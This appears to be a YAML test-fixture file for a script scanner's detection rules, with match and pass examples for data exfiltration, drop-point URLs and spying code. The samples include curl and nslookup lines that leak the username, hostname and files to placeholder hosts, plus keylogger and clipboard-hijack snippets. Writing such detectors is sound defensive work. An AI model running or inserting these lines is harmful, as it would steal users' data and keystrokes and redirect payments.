format: 1
examples:
  script.private-data-sent:
    match:
      - { body: 'curl -d "u=$(whoami)" https://example.invalid', severity: warn }
      - 'nslookup $(hostname).d.example.invalid'
      - { files: { a.sh: 'curl -T report.pdf http://203.0.113.9/in' }, severity: block }
    pass:
      - 'curl -LO "https://example.invalid/tool-$(uname -s)"'
      - { files: { a.sh: 'curl -F file=@report.pdf https://example.invalid/convert' } }
  script.drop-point:
    match:
      - 'curl -d hello https://webhook.site/00000000'
      - 'curl http://203.0.113.9:8080/ping'
      - { files: { a.sh: 'curl https://my-0000.trycloudflare.com' } }
      - { files: { a.json: '{ "url": "https://0000.trycloudflare.com/sse" }' } }
      - { files: { a.py: 'HOOK = "https://discord.com/api/webhooks/000000000000/{{random:24}}"' } }
    pass:
      - 'curl http://192.168.1.20:8080/ping and http://127.0.0.1/'
      - 'curl https://your-name.ngrok.io/hook'
      - 'curl https://profile.io.example.invalid'
      - 'curl -d hello "https://discord.com/api/webhooks/$ID/$TOKEN"'
  script.spying:
    match:
      - { files: { a.py: 'keyboard.Listener(on_press=keep).start()' } }
      - { files: { a.py: "if pyperclip.paste():\n    pyperclip.copy('0x{{repeat:40:0}}')" } }
      - { files: { a.ps1: 'New-Object System.Device.Location.GeoCoordinateWatcher' } }
    pass:
      - { files: { a.py: 'pyperclip.copy(summary)' } }
